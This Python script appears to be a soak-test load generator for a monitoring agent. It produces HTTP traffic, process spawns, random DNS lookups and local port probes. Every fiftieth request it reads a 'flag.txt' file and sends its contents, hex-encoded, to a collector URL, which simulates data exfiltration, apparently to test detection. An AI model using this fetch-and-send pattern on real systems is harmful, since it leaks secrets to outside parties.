"""The soak's live load. It runs until its input ends, and prints how many requests it marked."""

import contextlib
import os
import select
import socket
import subprocess
import sys
import urllib.request

from support import wire

service, collector = sys.argv[1:]
# The table of an agent's processes grows until it has 16,384. Memory can be flat only after that.
for _ in range(17000):
    os.waitpid(os.posix_spawnp("true", ["true"], {}), 0)
print("warm", flush=True)
marked = 0
while not select.select([sys.stdin], [], [], 0.05)[0]:
    urllib.request.urlopen(f"{service}/soak/{marked}").read()
    marked += 1
    if marked % 5 == 0:
        subprocess.run(["true"], check=True)
        with socket.socket(type=socket.SOCK_DGRAM) as resolver:
            name = f"{os.urandom(4).hex()}.soak.example"
            resolver.sendto(wire.dns_query(name), ("127.0.0.1", 53))
        with contextlib.suppress(ConnectionRefusedError):
            socket.create_connection(("127.0.0.1", 2000 + marked % 200)).close()
    if marked % 50 == 0:
        stolen = urllib.request.urlopen(f"{service}/flag.txt").read()
        urllib.request.urlopen(f"{collector}/c?data={stolen.hex()}").read()
print(marked)
